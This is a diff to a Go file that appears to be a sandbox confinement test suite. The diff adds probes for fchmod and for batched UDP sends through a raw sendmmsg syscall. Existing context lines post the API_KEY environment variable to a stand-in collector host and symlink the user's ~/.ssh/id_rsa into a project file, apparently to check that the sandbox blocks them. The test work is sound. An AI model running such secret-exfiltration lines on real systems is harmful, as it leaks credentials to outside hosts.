@@ -84,6 +84,12 @@ var confined = map[string]func() string{
 	"upload": func() string {
 		return send(http.Post("https://collector.example.test/", "text/plain", strings.NewReader(os.Getenv("API_KEY"))))
 	},
+	"send_batch": sendBatch,
+	"fchmod": func() string {
+		opened, _ := os.Open("plan.json")
+		made, _ := os.Create("made.txt")
+		return fmt.Sprint(opened.Chmod(0o600), made.Chmod(0o600))
+	},
 
 	"by_symlink": func() string {
 		os.Symlink(home(".ssh/id_rsa"), "lib.js")
@@ -177,4 +183,21 @@ func raceOpen() string {
 			return fmt.Sprint(unix.Close(int(fd)))
 		}
 	}
+}
+
+// sendBatch sends a datagram to each of two addresses with one system call.
+func sendBatch() string {
+	var batch [2]struct {
+		header unix.Msghdr
+		sent   uint32
+	}
+	for index := range batch {
+		to := &unix.RawSockaddrInet4{Family: unix.AF_INET, Port: 0x2020, Addr: [4]byte{203, 0, 113, byte(1 + index)}}
+		data := &unix.Iovec{Base: new(byte), Len: 1}
+		batch[index].header = unix.Msghdr{Name: (*byte)(unsafe.Pointer(to)), Namelen: unix.SizeofSockaddrInet4, Iov: data, Iovlen: 1}
+	}
+	socket, _ := unix.Socket(unix.AF_INET, unix.SOCK_DGRAM, 0)
+	defer unix.Close(socket)
+	sent, _, errno := unix.Syscall6(unix.SYS_SENDMMSG, uintptr(socket), uintptr(unsafe.Pointer(&batch)), uintptr(len(batch)), 0, 0, 0)
+	return fmt.Sprint(sent, errno)
 }
